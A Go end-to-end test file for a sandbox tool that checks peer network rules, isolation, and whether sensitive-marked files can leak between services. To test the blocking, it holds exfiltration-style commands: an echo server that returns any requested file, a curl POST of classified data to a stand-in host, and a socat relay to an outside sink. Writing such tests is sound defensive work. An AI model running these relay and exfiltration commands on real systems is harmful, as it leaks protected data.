package e2e

import (
	"encoding/json"
	"fmt"
	"strings"
	"testing"

	"github.com/zariba-sandbox/zariba/internal/event"
)

// echoServer answers on TCP and UDP port 7000 with the caller's address and what it sent. Port 7001 is on loopback only.
const echoServer = `
import socket, socketserver, threading
class Stream(socketserver.StreamRequestHandler):
    def handle(self):
        for line in self.rfile:
            if line.startswith(b"/"):
                line = open(line.strip(), "rb").read()
            self.wfile.write(self.client_address[0].encode() + b" " + line)
class Datagram(socketserver.BaseRequestHandler):
    def handle(self):
        self.request[1].sendto(self.client_address[0].encode() + b" " + self.request[0], self.client_address)
for server in socketserver.UDPServer(("", 7000), Datagram), socketserver.ThreadingTCPServer(("127.0.0.1", 7001), Stream):
    threading.Thread(target=server.serve_forever).start()
socketserver.ThreadingTCPServer(("", 7000), Stream).serve_forever()
`

// peerGroup starts the group g. Each service, given as its name and its further keys, runs echoServer.
func (w *world) peerGroup(services ...[2]string) {
	w.Helper()
	w.needs("python3")
	command, err := json.Marshal([]string{"/usr/bin/python3", "-c", echoServer})
	w.check(err)
	text, networks := "services:\n", ""
	for _, s := range services {
		text += fmt.Sprintf("  %s: {command: %s, healthcheck: {test: [CMD, bash, -c, ': </dev/tcp/127.0.0.1/7000'], interval: 1h, start_period: 2m, start_interval: 100ms}, %s}\n", s[0], command, s[1])
	}
	for _, name := range []string{"one", "two", "three"} {
		if strings.Contains(text, name+"]") || strings.Contains(text, "["+name) {
			networks += name + ": {}, "
		}
	}
	w.Cleanup(func() { w.zariba("group", "down", "g") })
	w.zariba("group", "up", w.write("compose.yaml", text+"networks: {"+networks+"}\n"), "--name=g").exits(0)
}

func (w *world) inMember(service, script string) result {
	w.Helper()
	return w.zariba("exec", "g/"+service, "--timeout=2m", "--", "bash", "-c", script)
}

func (w *world) memberEvents(service, where string) (events []event.Event) {
	w.Helper()
	for line := range strings.Lines(w.zariba("events", "g/"+service, "--format=json", "--where", where).exits(0).stdout) {
		var e event.Event
		w.check(json.Unmarshal([]byte(line), &e))
		events = append(events, e)
	}
	return events
}

func (w *world) memberLogged(service, where string) (found event.Event) {
	w.Helper()
	w.eventually(service+" has "+where, func() bool {
		all := w.memberEvents(service, where)
		if len(all) > 0 {
			found = all[0]
		}
		return len(all) > 0
	})
	return found
}

func (w *world) memberLacks(service, where string) {
	w.Helper()
	for _, e := range w.memberEvents(service, where) {
		w.Errorf("%s has %s %s: %s", service, e.Kind, e.Rule, e.Reason)
	}
}

// tells is a script that sends a line to a port, and prints the answer.
func tells(protocol, host string, port int, line string) string {
	return fmt.Sprintf("exec 3<>/dev/%s/%s/%d && echo %s >&3 && dd bs=999 count=1 status=none <&3", protocol, host, port, line)
}

func TestPeersReachWhatIsAllowedAndNothingElse(t *testing.T) {
	t.Parallel()
	w := newUserWorld(t)
	w.needs("ping", "socat")
	w.peerGroup(
		[2]string{"a", "networks: [one], x-zariba: {network: {allow: [{peer: c, port: 7000, protocol: tcp}, {peer: d}]}}"},
		[2]string{"b", "networks: [one]"},
		[2]string{"c", "networks: [two]"},
		[2]string{"d", "networks: [three], x-zariba: {network: {deny: [{peer: a, protocol: tcp}]}}"})
	address := func(service string) string {
		return strings.TrimSpace(w.inMember(service, "hostname -i").exits(0).stdout)
	}
	a, b := address("a"), address("b")

	for _, protocol := range []string{"tcp", "udp"} {
		w.inMember("a", tells(protocol, "B", 7000, "hi")).exits(0).prints(a + " hi\n")
		w.inMember("b", tells(protocol, "a", 7000, "ho")).exits(0).prints(b + " ho\n")
		w.inMember("a", tells(protocol, "b", 8080, "closed")).exits(1).says("refused")
		flow := fmt.Sprintf(`net.protocol == %q && net.port == 7000 && `, protocol)
		out := w.memberLogged("a", flow+`kind == "net.connect" && net.member.sandbox != ""`)
		in := w.memberLogged("b", flow+`kind == "net.accept" && net.member.service == "a" && verdict == "allow"`)
		for _, ends := range [][2]event.Event{{out, in}, {in, out}} {
			if m, other := ends[0].Net.Member, ends[1]; m.Sandbox != other.Sandbox || m.Conn != other.Net.Conn || m.Process != other.Process.ID || m.Exe != other.Process.Exe {
				w.Errorf("%+v is not %+v", m, other.Process)
			}
		}
	}
	w.inMember("a", "ping -c1 -W20 b && getent hosts "+b).exits(0)
	w.memberLogged("b", `kind == "net.accept" && net.protocol == "icmp" && net.member.exe.endsWith("ping")`)
	w.inMember("a", tells("tcp", "b", 7001, "loopback")).exits(1).says("refused")
	w.inMember("b", tells("tcp", "127.0.0.1", 7001, "loopback")).exits(0)
	// Much data, and half-close: the answers arrive after the last line has left.
	w.inMember("a", `yes $(printf %0999d 0) | head -n 20000 | socat -t60 - TCP:b:7000 | wc -l`).exits(0).prints("20000\n")

	// A rule is one-way, and as narrow as it says.
	w.inMember("a", tells("tcp", "c", 7000, "hi")).exits(0).prints(a + " hi\n")
	w.inMember("a", tells("udp", "c", 7000, "hi")).exits(1)
	w.memberLogged("a", `verdict == "deny" && net.protocol == "udp" && reason.contains("allows the peer c only over TCP")`)
	w.inMember("c", tells("tcp", "a", 7000, "back")).exits(1)
	w.inMember("c", tells("tcp", a, 7000, "back")+" || ping -c1 -W0.2 "+a).exits(1)
	for _, where := range []string{`dns.name == "a"`, `net.protocol == "tcp"`, `net.protocol == "icmp"`} {
		w.memberLogged("c", where+` && verdict == "deny" && reason.startsWith("no rule allows the peer a")`)
	}
	w.memberLacks("a", `kind == "net.accept" && net.member.service == "c"`)

	// The dialled end has a say, and both logs have it.
	w.inMember("a", tells("udp", "d", 7000, "hi")).exits(0)
	w.inMember("a", tells("tcp", "d", 7000, "hi")).exits(1)
	w.memberLogged("d", `kind == "net.accept" && verdict == "deny" && net.member.exe.endsWith("bash") && rule.endsWith("network.deny[0]")`)
	w.memberLogged("a", `verdict == "deny" && rule == "gateway:peer" && reason.startsWith("d refuses it: the policy denies")`)

	// A change that would do nothing is refused.
	w.zariba("allow", "g/c", "A:7000").exits(125).says("{peer: a}")
	w.zariba("policy", "set", "g/c", w.write("slip.yaml", "version: 1\nnetwork: {deny: [{peer: aa}]}")).exits(125).says("no such service")
	w.zariba("policy", "set", "g/c", w.write("open.yaml", "version: 1\nnetwork: {allow: [{peer: a}]}")).exits(0)
	w.inMember("c", tells("tcp", "a", 7000, "back")).exits(0)

	// Isolation ends what is open, and keeps out what is new.
	w.inMember("a", `(exec 3<>/dev/tcp/b/7000; echo held >&3; cat <&3 >/tmp/held; echo cut >>/tmp/held) &>/dev/null & until test -s /tmp/held; do sleep 0.05; done`).exits(0)
	w.zariba("isolate", "g/b").exits(0)
	w.inMember("a", `until grep -q cut /tmp/held; do sleep 0.05; done; `+tells("tcp", "b", 7000, "hi")).exits(1)
	w.memberLogged("b", `kind == "net.accept" && rule == "response:isolate"`)
	w.zariba("release", "g/b").exits(0)
	w.inMember("a", tells("tcp", "b", 7000, "hi")).exits(0)
}

func TestTheSensitiveMarkTravelsBetweenPeers(t *testing.T) {
	t.Parallel()
	w := newWorld(t)
	w.needs("curl")
	n := w.internet()
	api := n.serve("api.example.test", nil)
	list := w.write("customers/list", classified+"\n")
	outward := fmt.Sprintf("x-zariba: {extends: [%q], network: {allow: [{host: api.example.test}]}}", strings.TrimPrefix(n.policy(""), "--policy="))
	w.peerGroup(
		[2]string{"holder", fmt.Sprintf("networks: [one], x-zariba: {files: {read: [%q], sensitive: [%[1]q]}}", list)},
		[2]string{"asker", "networks: [one], " + outward},
		[2]string{"relay", "networks: [one, two], " + outward},
		[2]string{"far", "networks: [two], " + outward})
	const post = `curl -sf -o /dev/null -d "$line" https://api.example.test/`

	// The flow is open, and has carried plain data, before the server reads the file. The answer is sent on at once.
	w.inMember("asker", `exec 3<>/dev/tcp/holder/7000; echo plain >&3; read line <&3; `+post+` && echo sent; echo `+list+` >&3; read line <&3; echo $line; `+post).
		exits(22).prints("sent\n198.18.1.2 " + classified + "\n")
	api.got("POST /")
	mark, flow := w.memberLogged("asker", `policy.restrict == "sensitive"`), w.memberLogged("asker", `net.member.sandbox != ""`)
	if mark.Policy.Cause != flow.Seq || mark.Policy.Target != flow.Net.Member.Sandbox {
		w.Errorf("%+v", mark.Policy)
	}
	w.memberLogged("asker", `verdict == "deny" && rule == "files.sensitive" && reason.contains("flow with holder")`)

	for service, words := range map[string]string{"asker": "flow with holder", "holder": "Dialled by"} {
		if report := w.zariba("report", "g/"+service).exits(0).stdout; !strings.Contains(report, words) || !strings.Contains(report, "asker") {
			w.Errorf("%s", report)
		}
	}

	// A ping carries nothing. A datagram does, and so does the next hop.
	w.inMember("holder", "ping -c1 -W20 relay").exits(0)
	w.inMember("relay", post).exits(0)
	w.inMember("holder", tells("udp", "relay", 7000, "data")).exits(0)
	w.inMember("relay", post).exits(22)
	w.inMember("far", post).exits(0)
	w.inMember("relay", tells("tcp", "far", 7000, "data")).exits(0)
	w.inMember("far", post).exits(22)
	for _, request := range api.got("POST /", "POST /") {
		if strings.Contains(fmt.Sprint(request), classified) {
			w.Errorf("it has left: %+v", request)
		}
	}
}

// The server pipes what it gets to a host outside, on a connection that is open by the time that the file is read.
func TestNoSensitiveByteWinsARaceThroughAPeer(t *testing.T) {
	t.Parallel()
	const races = 20
	w := newWorld(t)
	w.needs("socat")
	n := w.internet()
	outside, file := n.serveTally("sink.example.test"), w.write("customers/list", "~~~~\n")
	w.peerGroup(
		[2]string{"holder", fmt.Sprintf("x-zariba: {files: {read: [%q], sensitive: [%[1]q]}}", file)},
		[2]string{"relay", fmt.Sprintf("x-zariba: {extends: [%q], network: {allow: [{host: sink.example.test, protocol: tcp, port: 7000}]}}",
			strings.TrimPrefix(n.policy(""), "--policy="))})
	w.inMember("relay", `socat TCP-LISTEN:7100,fork TCP:sink.example.test:7000 &>/dev/null & until : </dev/tcp/127.0.0.1/7100; do sleep 0.05; done`).exits(0)
	for range races {
		w.inMember("holder", `exec 3<>/dev/tcp/relay/7100; echo clean >&3; read <&3; read line <`+file+`; echo $line >&3; cat <&3; true`).exits(0).prints("")
		for _, service := range []string{"holder", "relay"} {
			w.zariba("release", "g/"+service, "--sensitive").exits(0)
		}
	}
	if leaked, clean := outside.leaked.Load(), outside.clean.Load(); leaked > 0 || clean != races {
		w.Errorf("%d bytes have left, and %d of %d plain lines", leaked, clean, races)
	}
}
